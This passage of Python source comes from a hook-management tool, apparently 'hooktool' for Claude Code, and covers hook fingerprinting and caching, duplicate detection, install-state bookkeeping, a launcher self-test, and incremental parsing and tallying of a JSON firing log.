fact_cache = cache(FactCache)


def last_change_near(path: str, project: Project) -> float:
    """Return the last change to a file, to the way to it, or to the folder that it has left."""
    real = nearest_entry(real_path(path))
    times = [changed_at(real)]
    for folder in ancestors(real):
        if not (is_inside(str(project.root), folder) or is_inside(getenv("HOME"), folder)):
            times.append(moved_at(folder))
    for _ in range(MAX_LINKS):
        link = next(filter(os.path.islink, ancestors(path)), None)
        if not link:
            break
        times.append(os.lstat(link).st_ctime)
        path = join_path(parent(link), os.readlink(link)) + path.removeprefix(link)
    return max(times)


@cache
def moved_at(folder: str) -> float:
    """Return when a folder may have been moved, or 0. A new entry would have set its mtime too."""
    status = status_of(folder)
    return status.st_ctime if status and status.st_ctime_ns != status.st_mtime_ns else 0


class HookCode:
    """A hook's command and files as they are now. They are read once, if at all.

    Each of these answers "has it changed?" for another purpose:
      version       the content of the command and scripts, as "CODE.WHOLE"; CODE omits comments.
                    The log has it, and a proof is of one version
      data_version  the content of the lists and settings that the scripts read
      fingerprint   both, and the matcher and the handler's fields. A failed probe is of one
      edited_at     the files' latest ctime, for firings that name no version
      touched_at    the same, counting removals and moves too
    """

    def __init__(self, hook: Runnable, project: Project) -> None:
        self.hook = hook
        self.project = project  # where it runs
        place = project.name, str(hook.path), hook.event, hook.matcher
        self.key = digest(repr((place, hook.registration.handler)))
        self.cached = fact_cache().get(self.key)

    def fact(self, name: str, work: Callable[[], Item]) -> Item:
        """Return the cached result of work on the hook's files. The result must hold no secret."""
        if name not in self.cached.facts:
            self.remember(name, work())
        known: Item = self.cached.facts[name]
        return known

    def remember(self, name: str, value: Any) -> None:
        self.cached.facts[name] = value
        fact_cache().changed[self.key] = self.cached

    def depend_on_scripts(self) -> None:
        """Make the cached facts depend on the command line's variables and scripts."""
        line = command_line(self.hook, self.project)
        self.cached.depend_on_variables(line.code)
        for script in line.scripts:
            if script.path:
                self.cached.depend_on_path(script.path)

    @cached_property
    def files(self) -> HookFiles:
        files = files_of(self.hook, self.project)
        self.cached.depend_on_variables("\n".join(text.code for text in files.texts()))
        self.cached.depend_on_states(files.consulted)
        return files

    @property
    def texts(self) -> list[HookText]:
        return self.files.texts()

    @cached_property
    def full_text(self) -> str:
        """The command and all its files together, without lines of comment."""
        return "\n".join(text.code for text in self.texts)

    @property
    def version(self) -> str:
        return self.fact("version", lambda: self.files.version())

    @property
    def edited_at(self) -> float:
        """When any of the files last changed. Earlier firings say little about the hook now."""

        def latest() -> float:
            return max(map(changed_at, filter(os.path.isfile, self.files.consulted)), default=0)

        return self.fact("edited", latest)

    @property
    def touched_at(self) -> float:
        """Like `edited_at`, but a removed file, a new link or a moved folder counts too."""

        def latest() -> float:
            there = [path for path in self.files.consulted if os.path.lexists(path)]
            times = [last_change_near(path, self.project) for path in there]
            return max(times, default=0)

        return self.fact("touched", latest)

    @property
    def tries_to_refuse(self) -> bool:
        return self.fact("refuses", lambda: bool(REFUSAL_IN_TEXT.search(self.full_text)))

    @property
    def why_it_sees_us(self) -> str | None:
        return self.fact("sees", lambda: why_sees_the_wrapper(self.files))

    @cached_property
    def programs(self) -> list[str]:
        """The installed programs that the hook plainly starts or looks for."""

        def is_a_program(name: str) -> bool:
            if name.startswith(SYSTEM_FOLDERS):
                return UNKNOWN not in name
            return is_outside_program(name, self.full_text)

        names = unique(chain.from_iterable(map(programs_in, self.texts)))
        return list(filter(is_a_program, names))

    @cached_property
    def data_files(self) -> list[Path]:
        """The lists and settings that the hook names, if git tracks them in .claude or beside it.

        Any other file is taken for state, such as a counter that the hook itself writes.
        """
        if not (root := self.project.root):
            return []
        folders = {parent(text.path) for text in self.texts[1:]} - {str(root)}
        inside = sorted(folder for folder in folders if is_inside(folder, str(root)))
        scripts = {basename(text.path) for text in self.texts}
        names = set(re.findall(r"[\w.-]+", self.full_text)) - scripts
        tracked = tracked_under(root, ".claude", *inside)
        return [path for path in tracked if path.name in names and not path.name.endswith(NOT_DATA)]

    @cached_property
    def data_version(self) -> str:
        return "".join(sha256(read_or_empty(path))[:12] for path in self.data_files)

    @cached_property
    def fingerprint(self) -> str:
        """A digest of all that can change the hook's answer, except the project's state."""
        parts = self.version, self.hook.matcher, self.hook.registration.handler
        return digest(repr(parts) + self.data_version)

    def same_ignoring_comments(self, version: str) -> bool:
        """Whether the hook differs from that version at most in comments."""
        return version.partition(".")[0] == self.version.partition(".")[0]


cached_code = cache(HookCode)


def code_of(hook: Runnable, project: Project | None = None) -> HookCode:
    return cached_code(hook, project or hook.project)


# --- Duplicates ---


class Duplicate(NamedTuple):
    """Two registrations of the same thing for one occasion."""

    first: Hook
    second: Hook
    is_merged: bool  # whether the client runs them as one


def duplicate_key(hook: Hook, project: Project) -> str:
    """Return a key that two spellings of one hook share."""

    def work() -> str:
        meaning = command_line(hook, project).canonical_words()
        if not meaning or UNKNOWN in "".join(meaning):
            meaning = [UNKNOWN, hook.form.shell_text]
        return digest(repr((hook.event, hook.identity.condition, meaning)))

    return code_of(hook, project).fact("meaning", work)


def duplicates_in(inventory: Inventory, project: Project) -> Iterator[Duplicate]:
    """Yield the pairs of hooks in a project that do the same thing on one occasion."""
    alike: dict[str, list[Hook]] = defaultdict(list)
    for hook in loaded_in(inventory, project):
        if hook.type != "command" or hook.is_ours:
            continue
        earlier = alike[duplicate_key(hook, project)]
        if first := next(filter(hook.overlaps, earlier), None):
            is_merged = first.form.text == hook.form.text and first in inventory.twins_of(hook)
            yield Duplicate(first, hook, is_merged)
        earlier.append(hook)


# --- Install state ---


class WrapNote(NamedTuple):
    """What `install` remembers of a hook that it has wrapped."""

    since: float  # when it was wrapped
    event: str
    name: str


class LostHook(NamedTuple):
    """A hook that was wrapped, and is no longer."""

    project: str
    file: str
    event: str
    hook: str
    change: str


class InstallState:
    """state.json: the installed projects, the interpreter, and notes on each project's files.

    The topics of the notes:
      wrapped FILE   a WrapNote for each wrapped hook, by its `stored_key`
      left           the keys of the hooks that `install` saw, and left unwrapped
      skipped        the names and ids given to --skip
      empty FILE     how each container was spelt that was empty before we added a hook to it
      deployed       the template that each hook came from, by its key
      entries KEY    the template that each rule or probe came from, by its digest
      scripts NAME   the hash of each version of a script that a template has put there
    """

    def __init__(self, data: Json) -> None:
        self.data = data
        roots = as_list(data.get("projects"))
        self.projects = [Project(Path(root)) for root in roots if isinstance(root, str)]

    @staticmethod
    def path() -> Path:
        return Path(our_path("state.json"))

    @classmethod
    def load(cls) -> InstallState:
        path = cls.path()
        data = read_json(path)
        if data.get("v", 1) != 1:
            raise ExpectedError(f"{tilde_path(path)} was written by a later hooktool; use that one")
        if not data and path.exists():
            loss = "so the installed projects are forgotten"
            warn(f"{tilde_path(path)} is damaged, {loss}; install them again")
        return cls(data)

    @property
    def is_installed(self) -> bool:
        return "python" in self.data

    def as_json(self) -> Json:
        roots = sorted({str(project.root) for project in self.projects if project.root})
        return {**self.data, "v": 1, "projects": roots}

    def copy(self) -> InstallState:
        return InstallState(deep_copy(self.as_json()))

    def save(self) -> None:
        text = json.dumps(without_empties(self.as_json()), sort_keys=True)
        write_if_changed(self.path(), text.encode())

    def keys_to(self, project: Project, *keys: object) -> list[str]:
        """Return the keys that lead from the top of state.json to some of a project's notes."""
        return ["notes", project.state_key, *map(str, keys)]

    def notes(self, project: Project, *keys: object) -> Json:
        return as_dict(dig(self.data, *self.keys_to(project, *keys)))

    def notes_to_change(self, project: Project, *keys: object) -> Json:
        """Like `notes`, but make the objects that are missing, so that a change is kept."""
        holder = self.data
        for key in self.keys_to(project, *keys):
            holder[key] = as_dict(holder.get(key))
            holder = holder[key]
        return holder

    def wrap_note(self, hook: Hook) -> WrapNote | None:
        note = self.notes(hook.project, "wrapped", hook.path).get(hook.stored_key)
        return WrapNote(*note) if note else None

    def is_skipped(self, hook: Hook) -> bool:
        skipped = self.notes(hook.project, "skipped")
        return bool(skipped) and any(name in skipped for name in hook.names)


def without_empties(notes: Json) -> Json:
    kept = {}
    for key, value in notes.items():
        if isinstance(value, dict):
            value = without_empties(value)
        if value != {}:
            kept[key] = value
    return kept


def with_neighbours(projects: list[Project], state: InstallState) -> list[Project]:
    """Add to these projects each known one that may hold a copy of their hooks."""
    known = state.projects + [Project(Path(real_path(root))) for root in client_projects()]
    with contextlib.suppress(ExpectedError):
        known.append(project_at("."))
    if USER_SCOPE in projects:
        return projects + known
    return projects + [other for other in known if other.repository in projects]


cached_destination = cache(Project.destination)


def why_unwritable(hook: Hook, example: Form) -> str | None:
    """Say why a hook cannot be written to its file with the prefix of `example`, if any."""
    if example.is_wrapped and hook.source.kind.is_frontmatter and hook.source.flaws:
        return f"the frontmatter has a flaw: {hook.source.flaws[0].cause}"
    try:
        cached_destination(hook.project, hook.path)
        if not hook.document.is_json:  # try the edit, to see whether it is refused
            hook.document.with_commands({hook.command_keys: hook.form.with_prefix_of(example)})
    except ExpectedError as error:
        return str(error)
    return None


def why_bare(hook: Hook, state: InstallState, inventory: Inventory) -> str | None:
    """Say why `install` would leave a hook unwrapped, even with every project named."""
    if reason := hook.why_unwrappable():
        return reason
    if state.is_skipped(hook):
        return SKIPPED
    if not hook.is_ours and (reason := code_of(hook).why_it_sees_us):
        return reason
    if reason := why_unwritable(hook, WRAPPED):
        return f"its file cannot be changed: {reason}"
    for twin in inventory.twins_of(hook):
        if not twin.is_editable and hook.overlaps(twin):
            return f"the client runs it as one with a {twin.scope} hook"
    return None


def lost_hooks(state: InstallState, inventory: Inventory, project: Project) -> Iterator[LostHook]:
    """Yield the hooks that `install` wrapped, and that have since gone or been unwrapped."""
    sources = {str(source.path): source for source in inventory.sources(project)}
    for file, notes in state.notes(project, "wrapped").items():
        source = sources.get(file)
        if source and source.document.error:
            continue
        hooks = {hook.stored_key: hook for hook in source.hooks} if source else {}
        for key, values in notes.items():
            note = WrapNote(*values)
            if change := what_became_of(hooks.get(key), note, hooks, notes):
                yield LostHook(basename(str(project)), file, note.event, note.name, change)


def what_became_of(
    hook: Hook | None, note: WrapNote, hooks: dict[str, Hook], notes: Json
) -> str | None:
    """Say what became of a hook that `install` wrapped, or return None if it still is wrapped.

    `hook` is None if its key is no longer among the file's `hooks`. It may only have been edited:
    then there is a wrapped hook with the same event and name, whose key is not in the `notes`.
    """
    if hook:
        return None if hook.form.is_wrapped else "lost its prefix"
    for key, other in hooks.items():
        is_new = key not in notes and other.form.is_wrapped
        if is_new and other.event == note.event and note.name in other.names:
            return None
    return "vanished"


# --- Installed copies ---

ARCHIVE_MEMBER = "site-packages/hooktool.py"


def is_archive(data: bytes) -> bool:
    """Whether the data ends as a zip file does: in a record of 22 bytes with this signature."""
    return data[-22:-18] == b"PK\x05\x06"


def unzip(data: bytes) -> dict[str, bytes]:
    import io
    import zipfile

    try:
        archive = zipfile.ZipFile(io.BytesIO(data))
        archive.getinfo(ARCHIVE_MEMBER)
        return {name: archive.read(name) for name in archive.namelist() if not name.endswith("/")}
    except (zipfile.BadZipFile, KeyError, ValueError, NotImplementedError, zlib.error) as failure:
        cause = f"the zipapp is damaged, or is not hooktool's ({failure})"
        raise ExpectedError(f"{cause}; fetch it again") from None


def source_in(data: bytes) -> bytes:
    """Return the source of hooktool.py, given either that or the zipapp.

    It is taken from the archive itself, since the pin does not cover the copy that shiv unpacks.
    """
    return unzip(data)[ARCHIVE_MEMBER] if is_archive(data) else data


def placed_files() -> list[Path]:
    """List the files that install.sh has put in place for the user to run."""
    folder = Path(getenv("HOME"), ".claude/hooks")
    return list(filter(os.path.lexists, [folder / "hooktool.py", folder / "hooktool.pyz"]))


def version_in(source: bytes) -> str:
    found = re.search(rb"(?m)^__version__ = .([0-9.]{1,40})", source)
    return found[1].decode() if found else ""


def release_number(version: str) -> list[int]:
    return list(map(int, re.findall(r"[0-9]+", version)[:3]))


def why_launcher_broken() -> str | None:
    """Fire a hook through the real launcher, and say why firings would not be recorded."""
    if not exists(our_path("run")):
        return f"the launcher {tilde_path(our_path('run'))} is missing"
    argv = ShellForm("echo $$; exit 3").with_prefix_of(WRAPPED).argv({})
    payload = dump_json({"session_id": SELF_TEST_SESSION}).encode() + b"\n"
    process = run_as_client(argv, payload, "/", trusted_environment(Path(current_folder())), 10)
    result = process.result()
    # A recorded hook runs in a shell that the wrapper starts, so its `$$` is not our child's id.
    has_its_own_shell = result.stdout.strip() not in ("", str(process.pid))
    if result.status != 3 or result.stderr or not has_its_own_shell:
        return "the launcher fails its self-test: it, its bytecode or its Python is damaged or gone"
    folder = our_path("log/") if os.path.lexists(our_path("log")) else our_path()
    is_writable = can_append(folder + current_log_name())
    if not is_writable or os.statvfs(folder).f_bavail == 0:  # no free blocks: the disk is full
        return f"the log, {tilde_path(folder)}, cannot be written"
    return None


def can_append(path: str) -> bool:
    if not os.path.lexists(path):
        return os.access(parent(path), os.W_OK)
    try:
        append(path, b"", create=False)
    except OSError:
        return False
    return True


# ======== History ========

# --- Log reader ---

MAX_LINE = 64 << 20
TEXT_KEYS = (*HOOK_KEYS, "tree", *CALLER_KEYS, *OUTCOME_KEYS[:-1])  # the last, "did", is a list
compact_json = json.JSONEncoder(separators=(",", ":")).encode


def seconds_at(stamp: str) -> float:
    return datetime.fromisoformat(stamp.replace("Z", "+00:00")).timestamp()


def exact_timestamp(seconds: float) -> str:
    """The inverse of `seconds_at`. A float may fall just short of the millisecond that it means."""
    return timestamp(seconds + 1e-4)


def parse_record(line: str) -> Json | None:
    """Return a log line's record, or None when it is damaged."""
    try:
        record: Json = parse_json(line)
        seconds_at(record["ts"])  # raises if it is not a time
        text_types = set(map(type, map(record.get, TEXT_KEYS)))
        texts_fit = text_types <= {str, type(None)}
        outcome_fits = record["effect"] in EFFECTS and 0 <= record["ms"] < 1e12
        did_fits = not record.get("did") or is_of_kind(record["did"], [str])
        if texts_fit and outcome_fits and did_fits and record["v"] == RECORD_VERSION:
            return record
    except (ValueError, TypeError, KeyError, AttributeError):
        pass
    return None


def records_in(line: str) -> list[Json | None]:
    """List the records on a line, with None for each damaged one.

    If a full disk cut a write short, the next record follows on the same line.
    """
    if record := parse_record(line):
        return [record]
    last_start = max(0, line.rfind('{"v":'))
    if record := parse_record(line[last_start:]):
        return [None, record]
    return [None] if line.strip() else []


def blocks_of(path: str, offset: int) -> Iterator[bytes]:
    """Yield a file from `offset` in blocks of whole lines. The last may lack its newline."""
    with open(open_regular(path, os.O_RDONLY), "rb") as file:
        file.seek(offset)
        while block := file.read(1 << 17):
            if not block.endswith(b"\n"):
                block += file.readline(MAX_LINE)
            end_of_lines = block.rfind(b"\n") + 1
            if whole_lines := block[:end_of_lines]:
                yield whole_lines
            if rest := block[end_of_lines:]:
                yield rest


def is_unfinished(block: bytes) -> bool:
    """Whether a block ends in a line that its writer may still be adding to."""
    return not block.endswith(b"\n") and len(block) < MAX_LINE


def checksum(path: str, start: int, end: int) -> int:
    total = 0
    with open(open_regular(path, os.O_RDONLY), "rb") as file:
        file.seek(start)
        for at in range(start, end, 1 << 20):
            total = zlib.crc32(file.read(min(1 << 20, end - at)), total)
    return total


class Bookmark(NamedTuple):
    """How far a file was read, and enough to tell later whether it has only grown."""

    offset: int = 0
    inode: int = 0
    size: int = 0
    changed: int = 0  # the file's ctime, in nanoseconds
    summed_from: int = 0  # the checksum is of the bytes from here to `offset`
    checksum: int = 0

    @classmethod
    def at(cls, path: str, offset: int, window: int = 4096) -> Bookmark:
        status = os.stat(path)
        start = max(0, offset - window)
        total = checksum(path, start, offset)
        return cls(offset, status.st_ino, status.st_size, status.st_ctime_ns, start, total)

    def has_same_content(self, path: str) -> bool:
        return checksum(path, self.summed_from, self.offset) == self.checksum

    def is_current(self, status: os.stat_result) -> bool:
        """Whether the file has not changed at all."""
        now = status.st_ino, status.st_size, status.st_ctime_ns
        return now == (self.inode, self.size, self.changed)

    def is_valid_for(self, path: str) -> bool:
        """Whether the file has at most grown."""
        status = status_of(path)
        if not status or status.st_ino != self.inode:
            return False
        if self.is_current(status):
            return True
        return status.st_size > self.size and self.has_same_content(path)


def log_paths(since: float) -> list[str]:
    """List the log's files from the day of `since` on, oldest first."""
    if exists(our_path("log")):
        os.listdir(our_path("log"))  # a log that cannot be read must not pass for an empty one
    first_day = timestamp(since).partition("T")[0]
    return [our_path(f"log/{name}") for name in log_files() if name >= first_day]


def complete_since() -> float:
    """Return the time from which no log file has been pruned or deleted.

    The file `days` has a line "NAME TIME" for each log file that was begun. It is read backwards,
    as far as the first log file that is gone or empty.
    """
    present = set(log_files())
    since = time.time()
    days = read_or_empty(our_path("days")).decode(errors="replace")
    for line in reversed(days.splitlines()):
        name, _, begun = line.partition(" ")
        status = status_of(our_path(f"log/{name}"))
        if name not in present or not (status and status.st_size):
            return since
        present.remove(name)  # if it was begun before too, that earlier file is gone
        with contextlib.suppress(ValueError):
            since = float(begun)
    return 0


def lines_with(path: str, find: Callable[[bytes, int], int]) -> Iterator[bytes]:
    """Yield the lines in which `find` finds something, without splitting the others.

    `find(block, start)` answers as `bytes.find` does: with an index, or -1.
    """
    for block in blocks_of(path, 0):
        end = 0
        while (at := find(block, end)) >= 0:
            start = block.rfind(b"\n", 0, at) + 1
            end = block.find(b"\n", at) + 1 or len(block)  # the last line may lack its newline
            yield block[start:end]


def pattern_finder(pattern: str) -> Callable[[bytes, int], int]:
    """Make a `find` for `lines_with` out of a regex."""
    regex = re.compile(pattern.encode())

    def find(block: bytes, start: int) -> int:
        found = regex.search(block, start)
        return found.start() if found else -1

    return find


def latest_records(
    wanted: Callable[[Json], bool], number: int, since: float, sign: str
) -> list[Json]:
    """Return the last wanted records, oldest first. Only lines with the regex `sign` are parsed."""

    def newest_first(path: str) -> Iterator[Json]:
        with contextlib.suppress(FileNotFoundError):  # pruned since it was listed
            for line in reversed(list(lines_with(path, pattern_finder(sign)))):
                for record in filter(None, records_in(line.decode(errors="replace"))):
                    if seconds_at(record["ts"]) >= since:
                        yield record

    records = chain.from_iterable(map(newest_first, reversed(log_paths(since))))
    latest = list(islice(filter(wanted, records), number))
    return latest[::-1]


class Batch(NamedTuple):
    """Some consecutive records of the log."""

    path: str
    records: list[Json]
    damaged: int
    lines: str = ""  # in place of the records, for a reader that takes them as they are


def batch_of(path: str, block: bytes, since: float) -> Batch:
    found = []
    for line in block.decode(errors="replace").split("\n"):
        found += records_in(line)
    records = [record for record in found if record]
    damaged = len(found) - len(records)
    if since:
        records = [record for record in records if seconds_at(record["ts"]) >= since]
    return Batch(path, records, damaged)


def read_log(
    since: float, follow: bool, read: Callable[[str, bytes, float], Batch] = batch_of
) -> Iterator[Batch]:
    """Yield the log in batches. With `follow`, go on yielding what is added, for ever.

    A file that has been read is recognised by its inode and content, and not by its name.
    """
    marks: dict[int, Bookmark] = {}

    def new_batches(path: str) -> Iterator[Batch]:
        mark = marks.get(os.stat(path).st_ino, Bookmark())
        offset = mark.offset if mark.has_same_content(path) else 0
        for block in blocks_of(path, offset):
            if follow and not block.endswith(b"\n"):
                break
            offset += len(block)
            yield read(path, block, since)
        mark = Bookmark.at(path, offset)
        marks[mark.inode] = mark

    while True:
        for path in log_paths(since):
            with contextlib.suppress(FileNotFoundError):  # pruned since it was listed
                yield from new_batches(path)
        if not follow:
            return
        time.sleep(0.2)


# --- Tally ---
# The log is read once, into a series for each hook and kind of occasion. Nearly every line is as
# `encode_record` wrote it, so a regex cuts it into parts that repeat, and each distinct part is
# parsed only once.

USUAL_LINE = re.compile(
    r"""(?ax) \{"v":1,"ts":"([-\d:.T]*)Z",
        ("tag":[^,]*,"scope":[^,]*,"event":[^,]*,"hook":[^,]*,"id":[^,]*,"tool":[^,]*.*?),
        ("agent_type":[^,]*),
        "agent_id":((?:null|"[-\w]*"),"session":(?:null|"[-\w]*")),
        (?:"call":"[-\w]*",)?"exit":(?:0|-?[1-9]\d*|null),
        "ms":((?:[1-9]\d{0,10}|0)(?:\.\d+)?),(.*)\}\n
        | (.+)"""
)
EPOCH = datetime(1970, 1, 1)


class LogRow(NamedTuple):
    """The groups of USUAL_LINE. The regex gives plain tuples in this order, for speed."""

    stamp: str
    series: str
    agent: str
    caller: str
    ms: Any
    outcome: str
    unusual_line: str = ""


class Outcome(NamedTuple):
    """What came of a firing, as the log has it. Many firings share one."""

    agent: str
    effect: str
    fault: str | None
    detail: str | None
    version: str | None = None  # the hook's version, if it refused or failed
    lost: str | None = None
    did: tuple[str, ...] = ()

    @property
    def is_refusal(self) -> bool:
        return self.effect != "pass" and not self.fault

    @property
    def fault_text(self) -> str:
        return fault_text(self.fault, self.detail)


def outcome_of(record: Json) -> Outcome:
    return Outcome(
        agent=record.get("agent_type") or "main",
        effect=record["effect"],
        fault=record.get("fault"),
        detail=record.get("detail"),
        version=record.get("version"),
        lost=record.get("lost"),
        did=tuple(record.get("did") or ()),
    )


SERIES_ARRAYS = {
    "times": "d",
    "log_positions": "I",
    "outcome_indexes": "I",
    "durations": "f",
    "sorted_durations": "f",
}


@dataclass
class Series:
    """The firings of one hook on one kind of occasion, in the order of the log."""

    tag: str | None
    scope: str | None
    event: str | None
    hook: str | None
    id: str | None
    tool: str | None
    match: str | None
    rule: bool
    probe: bool
    away: bool  # the session started in a worktree, or below the project's root
    tree: str | None  # the worktree's tag
    times: array[float] = field(default_factory=lambda: array("d"))
    # Where each firing stands in the whole log. Unlike the times, no wrong clock reorders these.
    log_positions: array[int] = field(default_factory=lambda: array("I"))
    # Each firing's index in `Tally.outcomes`.
    outcome_indexes: array[int] = field(default_factory=lambda: array("I"))
    durations: array[float] = field(default_factory=lambda: array("f"))  # milliseconds
    sorted_durations: array[float] = field(default_factory=lambda: array("f"))  # the same, sorted
    counts: dict[int, int] = field(default_factory=dict)  # per outcome
    first: float = 0
    last: float = 0

    # The times of Stop blocks in a row: per caller while they go on, and once they have ended.
    open_stop_runs: dict[str, list[float]] = field(default_factory=dict)
    stop_runs: list[list[float]] = field(default_factory=list)
    from_transcript: bool = False  # transcripts lack the silent successes

    @property
    def subject(self) -> str | None:
        return self.tool or self.match

    @property
    def checkout_tag(self) -> str | None:
        """The tag of the worktree or the project in which it fired."""
        return self.tree or self.tag

    @classmethod
    def restored(cls, values: tuple[Any, ...]) -> Series:
        """Rebuild a series from the cache, where marshal has kept its arrays as bytes."""
        series = cls(*values)
        for name, item_type in SERIES_ARRAYS.items():
            setattr(series, name, array(item_type, getattr(series, name)))
        return series

    def note_stop(self, caller: str, when: float, blocked: bool) -> None:
        if blocked:
            self.open_stop_runs.setdefault(caller, []).append(when)
        elif len(run := self.open_stop_runs.pop(caller, [])) > 1:
            self.stop_runs.append(run)

    def add_seen(self, when: float, outcome: int, ms: float | None) -> None:
        self.times.append(when)
        self.outcome_indexes.append(outcome)
        if ms is not None:
            self.durations.append(ms)

    def sum_up(self) -> None:
        done = sum(self.counts.values())
        if new_times := self.times[done:]:
            self.counts = dict(Counter(self.outcome_indexes[done:]) + Counter(self.counts))
            self.first = min(self.first or new_times[0], min(new_times))
            self.last = max(self.last, max(new_times))
            self.sorted_durations = array("f", sorted(self.durations))

    def only(self, outcomes: set[int]) -> Series:
        """Return the firings with these outcomes. The timings stay those of the whole series."""
        if outcomes >= self.counts.keys():
            return self
        kept = list(map(outcomes.__contains__, self.outcome_indexes))
        part = copy.copy(self)
        part.counts = {index: self.counts[index] for index in self.counts.keys() & outcomes}
        part.times = array("d", compress(self.times, kept))
        part.log_positions = array("I", compress(self.log_positions, kept))
        part.outcome_indexes = array("I", compress(self.outcome_indexes, kept))
        part.first, part.last = min(part.times, default=0), max(part.times, default=0)
        return part

    def after(self, since: float) -> Series:
        """Return the firings from that time on."""
        if self.first >= since:
            return self
        part = series_of(vars(self))  # with the same keys, and no firings
        if self.last < since:
            return part
        start = bisect_left(self.times, since)
        earlier, later = self.times[:start], self.times[start:]
        # If the clock was ever set back, the times are not sorted, and each must be tested.
        is_in_order = max(earlier, default=0) < since <= min(later, default=0)
        for name in ("times", "log_positions", "outcome_indexes", "durations"):
            values = getattr(self, name)
            if is_in_order:
                getattr(part, name).extend(values[start:])
            else:
                getattr(part, name).extend(compress(values, (when >= since for when in self.times)))
        for run in (*self.stop_runs, *self.open_stop_runs.values()):
            part.stop_runs.append([when for when in run if when >= since])
        part.sum_up()
        return part


class Memo(dict):  # type: ignore[type-arg]
    """Looks up at the speed of a dict, and works out each missing value once."""

    def __init__(self, function: Callable[[Any], Any]) -> None:
        self.function = function

    def __missing__(self, key: Any) -> Any:
        self[key] = self.function(key)
        return self[key]


def parse_part(text: str) -> Json:
    """Parse some of a record's fields, with stand-ins for the others. Damage is a ValueError."""
    record = parse_record(f'{{"v":1,"ts":"2000-01-01","ms":0,"effect":"pass",{text}}}')
    if not record:
        raise ValueError("not a usual line")
    return record


cached_part = cache(parse_part)


def series_of(record: Json) -> Series:
    values: list[Any] = list(map(record.get, SERIES_KEYS))
    return Series(*values)


def row_of(record: Json) -> LogRow:
    """Make a row from a parsed record. This is the slow way, for an unusual line."""

    def part(*keys: str) -> str:
        return compact_json({key: record.get(key) for key in keys})[1:-1]

    return LogRow(
        stamp=exact_timestamp(seconds_at(record["ts"]))[:-1],
        series=part(*SERIES_KEYS),
        agent=part("agent_type"),
        caller=part("agent_id", "session").removeprefix('"agent_id":'),
        ms=record["ms"],
        outcome=part(*OUTCOME_KEYS),
    )


def is_usual(text: str) -> bool:
    """Whether every line is a sound record, just as the wrapper writes it."""
    rows = USUAL_LINE.findall(text)
    if not (text.isascii() and rows and len(rows) == text.count("\n")):
        return False
    stamps, series, agents, _, _, outcomes, _ = zip(*rows)  # the columns, as LogRow names them
    try:  # these are parsed only to see whether they can be; `map` is the quickest way
        list(map(datetime.fromisoformat, stamps))
        list(map(cached_part, {*series, *agents, *outcomes}))
    except ValueError:
        return False
    return True


class Tally:
    """The whole log, summed up. Only what is new since the last time is read.

    With `since`, it is of the files from that day on, and no cache is used.
    """

    def __init__(self, since: float = 0) -> None:
        self.size = 0
        self.path = ""  # the file that is being read
        self.damaged: dict[str, int] = {}  # lines, per file
        self.outcomes: list[Outcome] = []
        self.outcome_at = Memo(self.new_outcome)
        self.series: dict[tuple[Any, ...], Series] = {}  # by the values of SERIES_KEYS
        self.series_at = Memo(self.series_for)
        self.marks: dict[str, Bookmark] = {}
        paths = log_paths(since)
        if not since:
            self.restore(paths)
        restored_size = self.size
        unfinished_line = self.read_new_lines(paths)
        # To write a large tally takes longer than to read a few new lines again.
        if self.size > restored_size * 1.01 and not since:
            self.save()
        if unfinished_line:  # it counts, but is not cached: its writer may have more to add
            self.add(unfinished_line)
            self.sum_up()

    def read_new_lines(self, paths: list[str]) -> bytes:
        """Read what follows the marks. Returns the last line if it has no end."""
        unfinished_line = b""
        for path in paths[max(0, len(self.marks) - 1) :]:
            self.add(unfinished_line)
            unfinished_line = b""
            with contextlib.suppress(FileNotFoundError):  # pruned since it was listed
                unfinished_line = self.read(path, may_grow=path == paths[-1])
        progress()
        self.sum_up()
        return unfinished_line

    def read(self, path: str, may_grow: bool) -> bytes:
        """Add a file's new lines. Return the last if it is unfinished."""
        progress(f"reading {tilde_path(path)}")
        self.path = path
        offset = self.marks.get(path, Bookmark()).offset
        rest = b""
        for block in blocks_of(path, offset):
            if is_unfinished(block):
                rest = block
                break
            self.add(block)
            offset += len(block)
        self.marks[path] = Bookmark.at(path, offset, window=offset if may_grow else 0)
        return rest

    def series_for(self, text: str) -> Series:
        """Return the series for a line's keys, however they are spelt."""
        record = parse_part(text)
        key = tuple(record.get(name) or None for name in SERIES_KEYS)
        return self.series.setdefault(key, series_of(record))

    def new_outcome(self, parts: tuple[str, str]) -> int:
        record = parse_part(",".join(parts))
        if record.keys() & SERIES_KEYS or not parts[1].startswith('"effect":'):
            raise ValueError("not a usual line")
        self.outcomes.append(outcome_of(record))
        return len(self.outcomes) - 1

    def add(self, block: bytes) -> None:
        """Add a block of lines. Only the unusual ones go through the JSON parser."""
        text = block.decode(errors="replace")
        damaged = dict(self.damaged)
        rows = USUAL_LINE.findall(text)
        try:
            if not all(map(itemgetter(0), rows)):
                rows = list(chain.from_iterable(map(self.usual_rows, map(LogRow._make, rows))))
            self.add_rows(rows)
        except (ValueError, TypeError):  # damage that looked usual; nothing was added
            self.damaged = damaged
            self.add_rows(list(chain.from_iterable(map(self.parsed_rows, text.split("\n")))))

    def usual_rows(self, row: LogRow) -> list[LogRow]:
        if row.stamp:
            return [row]
        return self.parsed_rows(row.unusual_line or "?")

    def parsed_rows(self, line: str) -> list[LogRow]:
        records = records_in(line)
        if damaged := records.count(None):
            self.damaged[self.path] = self.damaged.get(self.path, 0) + damaged
        return list(map(row_of, filter(None, records)))

    def add_rows(self, rows: list[Any]) -> None:
        """Add firings, a column at a time and through `map`, as this runs for every log line."""
        if not rows:
            return
        stamps, texts, agents, callers, ms, results, _ = zip(*rows)
        ages = map(sub, map(datetime.fromisoformat, stamps), repeat(EPOCH))
        times = list(map(timedelta.total_seconds, ages))
        owners = list(map(self.series_at.__getitem__, texts))
        outcomes = list(map(self.outcome_at.__getitem__, zip(agents, results)))
        places = range(self.size, self.size + len(rows))
        self.size += len(rows)
        firings = zip(owners, times, places, outcomes, map(float, ms), callers)
        for series, when, place, outcome, spent, caller in firings:
            series.times.append(when)
            series.log_positions.append(place)
            series.outcome_indexes.append(outcome)
            series.durations.append(spent)
            if series.event in STOP_EVENTS:
                series.note_stop(caller, when, blocked=self.outcomes[outcome].effect == "block")

    def sum_up(self) -> None:
        for series in self.series.values():
            series.sum_up()

    def save(self) -> None:
        cached = {
            "marks": {path: tuple(mark) for path, mark in self.marks.items()},
            "counts": (self.size, self.damaged),
            "outcomes": list(map(tuple, self.outcomes)),
            "outcome_at": dict(self.outcome_at),
            "series": {key: tuple(vars(each).values()) for key, each in self.series.items()},
        }
        save_cache("tally", cached)

    def restore(self, paths: list[str]) -> None:
